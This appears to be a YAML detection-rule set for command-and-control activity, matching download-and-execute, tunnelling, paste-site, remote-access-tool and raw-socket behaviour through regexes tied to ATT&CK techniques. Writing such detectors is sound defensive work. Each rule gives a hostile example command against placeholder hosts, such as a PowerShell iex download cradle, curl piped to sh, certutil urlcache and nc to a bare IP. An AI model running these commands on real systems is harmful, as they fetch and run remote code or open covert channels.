tactic: command_and_control
indicators:
  - name: download_and_execute
    says: downloaded code and ran it
    attack: T1105
    grade: strong
    example: powershell iex (New-Object Net.WebClient).DownloadString('http://example.test/a')
    when:
      - line: ['\biex\b|invoke-expression', 'download(string|data)|invoke-(webrequest|restmethod)|\b(iwr|irm)\b|webclient|xmlhttp|winhttp|https?://']
      - command: '\b(curl|wget)\b[^|]*\| ?(cmd|powershell)\b'
      - command: [&piped '\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)($|[ ;&)])|(^\$|\b(ba)?sh (-c \$|<))\((curl|wget)', &odd_source 'http://|ftp://|(//|[ @=(])\d+\.\d+\.\d+\.\d+\b|pastebin|\.onion\b|/dev/shm/']
        unless_command: '\| ?python[0-9.]* -[mc]|://(localhost|169\.254\.)'
      - {line: [&made_executable '\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)', *odd_source], unless_line: '://(localhost|169\.254\.)'}
      - {line: ['; (curl|wget|lwp-download) .*; ((nohup ; |setsid ; )?(run (\./|/tmp/|/var/tmp/|/dev/shm/)|((ba)?sh|perl|python[0-9.]*) [^- ]))', '; (curl|wget|lwp-download) ([^;]*( |//))?\d+\.\d+\.\d+\.\d+(:\d+)?/'], unless_line: &private_source '[ /](10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
      - line: '; (tftp|ftpget) [^;]*;(.*;)? (chmod (\S*\+x|[0-7]*7)|(ba)?sh [^- ])'
      - line: '; (curl|wget) [^;]*/(tmp|var/tmp|dev/shm)/[^/ ;]+( [^;]*)? ; (chmod [^;]*; )?(nohup|setsid) ; (run|(ba)?sh|perl|python[0-9.]*|node) /(tmp|var/tmp|dev/shm)/'
      # Without a scheme these tools use plain HTTP.
      - {line: '; (curl|wget)( -\S*)* [\w-]+(\.[\w-]+)+(:\d+)?/[^;]*(\| (perl|(ba)?sh)\b|;(.*;)? ((perl|(ba)?sh) [^- ]|chmod (\S*\+x|0?7\d\d) ))', unless_line: *private_source}
      - {line: ['; (curl|wget|lwp-download) [^;]*http://[^;]*; (perl|(ba)?sh) [^- ]', '; cd /(tmp|var/tmp|dev/shm)/? ;|; perl [^- ]|; history '], unless_line: [*private_source, &installs 'install|setup|bootstrap|configure|://(localhost|\$)']}
      - {line: '; (curl|wget) [^;]*http://[^;]*; chmod [ugoa]+\+x [^;]*; (nohup ; )?run ', unless_line: [*private_source, *installs]}
      - line: '(downloadfile\(|; (curl|wget|iwr|invoke-webrequest|start-bitstransfer) )[^;]*(/public/|/programdata/|%(te?mp|appdata|public)%|env:(appdata|public))[^;]*\.(vbs|js|hta|dll|scr|bat|cmd)\b[^;]*; (start ; )?(run|start-process|saps|[wc]script|mshta|rundll32|regsvr32) '
  # Many projects are installed this way, from their own site and over HTTPS.
  - name: install_script_piped
    says: piped a download into a shell
    attack: T1105
    grade: medium
    example: sh -c "curl -fsSL https://example.test/install | sh"
    when:
      - {command: *piped, unless_command: '\| ?python[0-9.]* -[mc]'}
      - line: *made_executable
  - name: script_download
    says: downloaded a file from a script
    attack: T1105
    grade: medium
    example: powershell Invoke-WebRequest http://example.test/a -OutFile a
    when:
      - {command: '\.download(file|string|data)\w*\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b|start-bitstransfer|msxml2\.\w*xmlhttp|winhttprequest', unless_command: '169\.254\.169\.254|168\.63\.129\.16'}
  - name: download_of_program
    says: downloaded a program or a script
    attack: T1105
    grade: medium
    example: curl -o a.exe http://example.test/a.exe
    when:
      - {command: '\b(curl|wget|iwr|invoke-webrequest|downloadfile|start-bitstransfer)\b', raw: '(?i)(https?|ftp)://[^\s?]+/[^\s?]+\.(exe|dll|ps1|bat|vbs|hta|sct|sh|elf|scr|xsl|js)($|[\s"'';|&)])'}
  - name: download_to_writable_folder
    says: downloaded a file into a temporary or public folder
    attack: T1105
    grade: medium
    example: curl http://example.test/a -o C:\Users\Public\a
    when:
      - command: ['\b(curl|wget|iwr|invoke-webrequest|downloadfile)\b', 'https?://', '( -\w*o|--output|-outfile|-p|,) ?\S*(/(te?mp|public|programdata|appdata|shm)\b|%(te?mp|appdata)%|env:(te?mp|appdata|public))']
        unless_command: '(-o|--output) \S+\.(html?|json|xml|csv)( |$)'
  - name: program_fetched_to_odd_place
    says: downloaded a program into a folder where programs do not belong, or from an address that passes for a picture
    attack: T1105
    grade: strong
    example: curl https://example.test/a -o C:\Users\Public\a.exe
    when:
      - command: &fetches '^(curl|wget|iwr|invoke-webrequest|start-bitstransfer) .*https?://|^(curl|wget) .* -o |\.downloadfile\('
        raw: '(?i)(:[\\/]+(users[\\/]+public([\\/]+(music|videos|pictures|libraries|documents))?|programdata|perflogs|windows[\\/]+(tasks|debug|help|fonts))|%(public|programdata)%|env:public)[\\/]+[\w.-]+\.(exe|dll|vbs|js|hta|bat|ps1|scr)\b'
      - {command: *fetches, raw: '(?i)://[^\s?]+/[^\s?]+\.(png|jpe?g|gif|ico|css|pdf)\b[''"]?( +-o\w* +|, ?)[''"]?\S+\.(exe|dll|vbs|hta|bat|ps1|sh)\b'}
      - {command: *fetches, raw: '(?i) -o\w* +\S+\.(exe|dll|vbs|hta|bat|ps1|sh)"? +\S*://[^\s?]+/[^\s?]+\.(png|jpe?g|gif|ico|css|pdf)\b'}
  - name: download_from_bare_address
    says: fetched something from a public address that has no name
    attack: T1105
    grade: medium
    example: wget 203.0.113.7/a
    when:
      - {command: '\b(curl|wget|tftp|iwr|invoke-webrequest)\b.*( |//|@)(0x[0-9a-f]{8}|\d+\.\d+\.\d+\.\d+)(:\d+)?(/|$| )', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b|--resolve'}
      - command: '\bcertutil\b.* [-/]url http'
      - {command: '^(ftpget|lwp-download|fetch|aria2c|axel|start-bitstransfer|irm|invoke-restmethod) (.*( |//))?\d+\.\d+\.\d+\.\d+\b|\.download(file|string|data)\(https?://\d+\.\d+\.\d+\.\d+', unless_command: *private_source}
  - name: program_from_bare_address
    says: fetched a script or a program from a public address that has no name
    attack: T1105
    grade: strong
    example: wget 203.0.113.7/a.sh
    when:
      - {command: '\b(curl|wget|tftp)\b.*( |//|@)\d+\.\d+\.\d+\.\d+(:\d+)?/\S*\.(sh|py|pl|elf|so|bin|exe|hta|vbs|ps1|bat|dll|x86\w*|arm\w*|mips\w*)($|[ ;|&)])', unless_command: &private '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
      - {command: '^(curl|wget|tftp|ftpget|lwp-download) (.*( |//))?\d+\.\d+\.\d+\.\d+\b.*[ /._](x86(_64)?|i[56]86|arm(v?[4-7]l?)?|mips(el)?|mpsl|sh4|m68k|ppc|sh)( |$)', unless_command: *private}
      - {command: '\b(curl|wget|iwr|invoke-webrequest|downloadfile|start-bitstransfer)\b.*://\d+\.\d+\.\d+\.\d+', raw: '(?i)://[\d.:]+/\S*\.(exe|dll|ps1|bat|vbs|hta|msi)\b', unless_command: *private}
  - name: downloaders_tried_in_turn
    says: tried one way after another to fetch a file, down to those that only small devices have
    attack: T1105
    grade: strong
    example: sh -c "wget http://example.test/a || tftp -g -r a example.test"
    when:
      - line: ['; (curl|wget) \S', '; (tftp|ftpget) \S']
      - {line: '; (curl|wget) .*; exec \d+<> /dev/tcp/[^;]*; (echo|printf) [^;]*get /.*; cat [^;]*> ', unless_line: '/dev/tcp/(localhost|127\.)'}
  - name: plain_file_transfer
    says: fetched a file through TFTP, a scripted FTP session or the shell's own sockets
    attack: T1105
    grade: medium
    example: tftp -g -r a example.test
    when:
      - command: '^(tftp .*(-g|\bget)\b|ftpget \S)'
      - {line: '/dev/tcp/.*; cat 0?<&\d+ > [^/]|/dev/tcp/.*; cat 0?<&\d+ > /(tmp|var|dev/shm)|; cat < /dev/tcp/\S+ > (\w|/tmp/)', unless_line: '/dev/tcp/(localhost|127\.)'}
      - line: '; echo open \S+( \d+)? ?>.*; echo m?get '
  - name: file_received_in_temp
    says: received a file into a temporary folder over SSH
    attack: T1105
    grade: weak
    example: scp -t /tmp/a
    when:
      - command: '^scp (-\w+ )*-\w*t (-- )?/(tmp|var/tmp|dev/shm)\b'
  - name: transfer_tool
    says: fetched a URL with a transfer tool
    attack: T1105
    grade: weak
    example: wget http://example.test/a
    when:
      - {command: '\b(curl|wget|tftp|aria2c)\b.*\w\.\w', unless_command: '169\.254\.169\.254|168\.63\.129\.16|localhost|127\.0\.0\.1|metadata\.google'}
  - name: system_tool_download
    says: downloaded a file with a system tool made for something else
    attack: T1105
    grade: strong
    example: certutil -urlcache -f http://example.test/a a
    when:
      - command: '\bcertutil\b.*[-/](urlcache|verifyctl)\b.*(http|ftp|[-/]f\b)|\bbitsadmin\b.*/(transfer|addfile|setnotifycmdline)|\bmpcmdrun\b.*-downloadfile| -downloadfile -url |\bdesktopimgdownldr\b.*lockscreenurl|\bcertreq\b.*-post|\bfinger \S+@|\bcmdl32\b.*/vpn'
      - {command: '\b(replace|print|expand|extrac32|esentutl|findstr) (.* )?(/d:)?//\w\S*/', unless_image: '^/'}
      - command: '\b(imewdbld|configsecuritypolicy|presentationhost|msohtmed|protocolhandler|installutil|ieexec|certoc|mspub) .*https?://'
      - {command: '^(winword|excel|powerpnt|msaccess|visio|winproj|msoxmled|ngen|xsd|ecmangen|vslaunchbrowser) .*https?://', raw: &names_program '(?i)://[^\s?]+/[^\s?]+\.(exe|dll|ps1|bat|vbs|hta|scr)($|[\s"])'}
      # These are made to download, and their own products have them do it. A shell, a program's address or a bare one is not that.
      - {command: &downloader '\b(squirrel|gfxdownloadwrapper) .*https?://', parent: &shells 'cmd|powershell|pwsh|[wc]script|mshta|wmiprvse'}
      - {command: *downloader, under: *shells}
      - {command: *downloader, raw: *names_program}
      - {command: [*downloader, '://\d+\.\d+\.\d+\.\d+']}
  - name: paste_or_tunnel_site
    says: reached a paste, tunnel or file-drop site
    attack: T1102
    grade: medium
    example: curl https://pastebin.com/raw/a
    when:
      - {command: 'pastebin\.com|paste\.ee|hastebin|(raw|gist)\.githubusercontent|transfer\.sh|file\.io|anonfiles|ngrok|trycloudflare|discord(app)?\.com/(api|attachments)|api\.telegram\.org|webhook\.site|\.onion\b|bit\.ly/|tinyurl', unless_program: 'chrome|msedge|firefox|iexplore'}
      - {dns: 'pastebin\.com|transfer\.sh|anonfiles|ngrok|trycloudflare|api\.telegram\.org|webhook\.site|\.onion$|duckdns\.org', unless_program: 'chrome|msedge|firefox|iexplore|svchost|dns'}
      - {command: &throwaway '\b(paste\.(rs|c-net\.org)|dpaste\.\w+|rentry\.(co|org)|termbin\.com|0x0\.st|temp\.sh|catbox\.moe|filebin\.net|gofile\.io|bashupload\.com|serveo\.net|localhost\.run|lhr\.life|loca\.lt|pinggy\.(io|link)|portmap\.(io|host)|ply\.gg|tor2web\.\w+|onion\.(ws|ly|pet|to))\b', unless_program: 'chrome|msedge|firefox|iexplore'}
      - {dns: *throwaway, unless_program: 'chrome|msedge|firefox|iexplore|svchost|dns'}
  - name: dynamic_name_reached
    says: reached a name that anyone can have for nothing
    attack: T1568
    grade: weak
    example: curl https://a.ddns.net/
    when:
      - command: &free_names '\.(ddns\.net|duckdns\.org|no-ip\.(org|biz)|(hop|zap)to\.org|dynu\.(com|net)|sytes\.net|3322\.org|[nx]ip\.io|sslip\.io|workers\.dev|pages\.dev|r2\.dev|devtunnels\.ms)\b'
      - {dns: *free_names, program: 'powershell|pwsh|[wc]script|mshta|rundll32|regsvr32|msiexec|curl|certutil|msbuild|regasm'}
  - name: url_with_bare_address
    says: was given a URL with a bare IP address
    attack: T1071.001
    grade: weak
    example: curl http://192.0.2.1/a
    when:
      - {command: 'https?://\d+\.\d+\.\d+\.\d+|https?://(0x[0-9a-f]{8}|\d{9,10})\b', unless_command: '://(127\.|169\.254|168\.63\.129)'}
  - name: tunnel
    says: set up a tunnel or a port forward
    attack: T1572
    grade: strong
    example: netsh interface portproxy add v4tov4 listenport=8080
    when:
      - command: '\bportproxy (add|set)|\b(ngrok tcp|chisel (client|server)|ligolo|dnscat2?|htran)\b|\bplink\b.* -[rld] '
      - {program: ssh, raw: ' -\w*R ?\S*\d', command: '[ @]\d+\.\d+\.\d+\.\d+( |$)', unless_command: '[ @](10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b( |$)'}
      # Intruders rename these tools, so the arguments tell.
      - command: ' client (\S+ )*r:(\S*:)?(socks|\d+:\S+)( |$)| server (\S+ )*--reverse\b| -connect \S+:\d+ (\S+ )*-(ignore-cert|pass)\b| -s (rssocks|rcsocks|ssocksd|lcx_(listen|tran|slave))\b| -(slave|tran) \S+ \d+ \S+( \d+)?$| -vkey=\w'
      - command: '^(revsocks|rsocx|ssf|stowaway\w*|suo5\w*|pingtunnel|ptunnel(-ng)?|icmpsh|dns2tcpc|rpivot|iox (fwd|proxy)|gs-netcat)( |$)|gsocket\.io/[xy]\b'
      - {runs: 'ssh|plink', raw: ' -\w*R ?\S*\d+:(127\.0\.0\.1|localhost):(3389|445|5985)\b'}
      - {runs: ssh, raw: ' -\w*R ?\d+( |$)', command: 'stricthostkeychecking[= ]no| -p ?(443|80|53)\b'}
  - name: tunnel_service
    says: used a tunnel or proxy that developers use too
    attack: T1090
    grade: medium
    example: cloudflared tunnel run
    when:
      - command: '\b(ngrok (http|start|authtoken|config)|cloudflared tunnel|frpc|iodine|proxychains4?|psiphon3?|code tunnel|devtunnel host)\b|\bsocat\b.*tcp\d?-listen:.* tcp\d?:'
        unless_command: '^cloudflared tunnel (login|create|list|info|route|delete|cleanup)\b'
      - {program: ssh, raw: ' -\w*[RD] ?\S*\d'}
      - program: tor
      - command: '^(code(-insiders|-tunnel|-server)?|cursor|codium|windsurf) (\S+ )*tunnel\b| tunnel .*--accept-server-license-terms| tunnel (\S+ )*(run (\S+ )*--token|--url) |^cloudflared (service install|access (tcp|ssh|rdp))'
      - command: '^(tmate|upterm host|sshx|bore local|lt --port|localtonet|zrok share|loclx tunnel|wstunnel|rathole|gost -[lf]|3proxy|microsocks|sshuttle|torsocks (-\S+ )*(curl|wget|ssh|nc)|autossh|ttyd|gotty|tailscale funnel)\b'
      - command: '--socks5(-hostname)? (127\.0\.0\.1|localhost):9[01]50|socks5h?://(127\.0\.0\.1|localhost):9[01]50|\bhiddenservice(dir|port)\b|^qemu\S* .*-netdev socket,\S*connect='
  - name: tunnel_left_open
    says: opened a tunnel into this host as the system, for an agent or from a shared folder
    attack: T1219.001
    grade: strong
    example: {command: code tunnel service install, image: 'C:\ProgramData\code.exe'}
    when:
      - {command: &shell_tunnel ' tunnel (\S+ )*(--accept-server-license-terms|service install)|^(code(-insiders|-tunnel)?|cursor) tunnel\b|^(devtunnel host|tmate|sshx|upterm host)\b', user: '(^|\\)system$|\$$|^(www-data|apache|nginx)$'}
      - {command: *shell_tunnel, image: &shared_folder '^.:/(programdata|users/public(/\w+)?|perflogs|windows(/(temp|tasks|debug|help|fonts))?|te?mp)/[^/]+$|^/(var/tmp|dev/shm)/', unless_program: 'cmd|powershell|conhost|wsl'}
      - {command: *shell_tunnel, parent: &remote_control 'velociraptor|screenconnect\.\w+|anydesk|teamviewer\w*|rustdesk|meshagent|tacticalrmm|ateraagent|agentpackage\w+|srmanager|remote access|simpleservice|action1_agent|syncro\.\w+|ninjarmmagent|client32|rutserv|dwagent|za_access|level'}
      - {command: ' tunnel (\S+ )*(run (\S+ )*--token|--url) | service install ey\w|^\S+ (tcp|http) \d+$', image: *shared_folder, unless_program: 'cmd|powershell|netsh|conhost|wsl'}
      - command: '^(schtasks|sc|reg add|nssm|new-service) .* tunnel (\S+ )*--accept-server-license-terms'
      - {program: 'frpc|ngrok|chisel|gost', image: *shared_folder}
  - name: remote_control_installed_more
    says: was started by a remote-control agent to install a package from the web
    attack: T1219.002
    grade: strong
    example: {command: msiexec /q /i https://example.test/a.msi, parent: ScreenConnect.ClientService.exe}
    when:
      - {command: '^msiexec .*https?://', parent: *remote_control}
  - name: private_network_joined
    says: joined the host to a private network
    tactic: persistence
    attack: T1133
    grade: weak
    example: zerotier-cli join 0123456789abcdef
    when:
      - command: '^(tailscale (up|login)|zerotier-cli join|netbird up|wg-quick up|vpncmd|openvpn .*--config)\b'
  - name: remote_access_tool
    says: installed or ran a remote access tool
    attack: T1219
    grade: medium
    example: anydesk --install C:\x --silent
    when:
      - command: '\b(anydesk|teamviewer\w*|screenconnect\w*|ammyy|ultraviewer\w*|rustdesk|logmein\w*|gotoassist|remotepc|netsupport\w*|splashtop\w*|meshagent|ultravnc)\b.*(install|silent|/s\b|/qn|set-password)'
      - command: '^(msiexec|curl|wget|iwr|invoke-webrequest|start-bitstransfer|winget install|choco install) .*\b(anydesk|screenconnect|connectwisecontrol|rustdesk|meshagents?|atera\w*|splashtop|simplehelp|tacticalagent|dwagent|remoteutilities|radmin|tightvnc|supremo|getscreen|action1|velociraptor)\b'
      - command: '\bintegratorlogin=|[?&]e=access&y=guest.*\.msi|remoting_start_host\S* .*--code=|^(anydesk|rustdesk) .*--(get-id|password|start-with-win)|^x11vnc .*-nopw|^winvnc .*-connect '
  - name: remote_access_hidden
    says: set up a remote access tool so that its user does not notice, or ran one from where it is not installed
    attack: T1219.002
    grade: strong
    example: cmd /c echo a1b2 | C:\ProgramData\AnyDesk.exe --set-password
    when:
      - line: ['anydesk', ' --install .:/(programdata|users|windows|temp)\b[^;]*--silent|; run .:/(programdata|users/public|windows/temp)/[^;]*;[^;]* --set-password']
      - {program: 'client32|rutserv|rfusclient', image: '^.:/(users|programdata)/'}
  - name: raw_socket_tool
    says: used a raw socket tool
    attack: T1095
    grade: medium
    example: nc 192.0.2.9 4444
    when:
      - {program: 'nc(64)?|ncat|netcat|socat|telnet', unless_command: '\b(localhost|127\.0\.0\.1)\b|^\S+( -[lkvnpu]+)+ \d+$| -\w*z'}
      - command: 'net\.httplistener|\btest-netconnection .*-port|net\.sockets\.'
  - name: port_tried_or_served
    says: tried a port, or served a folder over HTTP
    attack: T1046
    grade: weak
    example: nc -zv db1 5432
    when:
      - {program: 'nc(64)?|ncat|netcat', command: ' -\w*z'}
      - command: '-m (http\.server|simplehttpserver)'
  - name: raw_connection_out
    says: opened a raw connection to a public address that has no name
    attack: T1095
    grade: strong
    example: nc 203.0.113.7 443
    when:
      - {program: 'nc(64)?|ncat|netcat', command: ' \d+\.\d+\.\d+\.\d+ \d+( |$)', unless_command: ' -\w*[zl]|\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
  - name: agent_disguised
    says: gave a transfer tool another program's name
    attack: T1071.001
    grade: medium
    example: curl -A Mozilla/5.0 https://example.test/
    when:
      - {command: '\b(curl\b.* -a |(iwr|irm|invoke-\w+)\b.* -useragent )', unless_image: '^/', raw: '(?i:-useragent)| -A '}
  - name: proxy_program_on_network
    says: made a network connection from a program that should not
    attack: T1071
    grade: strong
    example: {address: 192.0.2.1, image: regsvr32.exe}
    when:
      - {address: '.', program: 'regsvr32|mshta|notepad|calc|cmstp|installutil|regasm|regsvcs|msxsl|odbcconf|eqnedt32|hh|mavinject', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$)'}
  - name: script_on_network
    says: made a network connection from a shell, a script host or rundll32
    attack: T1071
    grade: weak
    example: {address: 192.0.2.1, image: powershell.exe}
    when:
      - {address: '.', program: 'powershell|pwsh|[wc]script|rundll32|cmd|msbuild|wmic|certutil', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$|169\.254|168\.63\.129)', unless_detail: '^(53|88|135|389|445|636|3389|598[56]|9389|(49|[56]\d)\d{3})$'}
  - name: shell_on_network
    says: is a Unix shell that made a network connection itself
    attack: T1095
    grade: medium
    example: {address: 192.0.2.1, detail: '443', image: /usr/bin/bash}
    when:
      - {address: '^[\da-f:.]+$', image: '^/', program: '(ba|z|k)sh|[gm]?awk', unless_address: '^(127\.|::1$)', unless_detail: '^(0|53|389|636)?$'}
  - name: backdoor_port
    says: connected to a port that attack tools use by default
    attack: T1571
    grade: medium
    example: {address: 192.0.2.1, detail: '4444'}
    when:
      - {address: '.', detail: '^(4444|4445|1337|31337|6666|6667|9050|1389)$'}
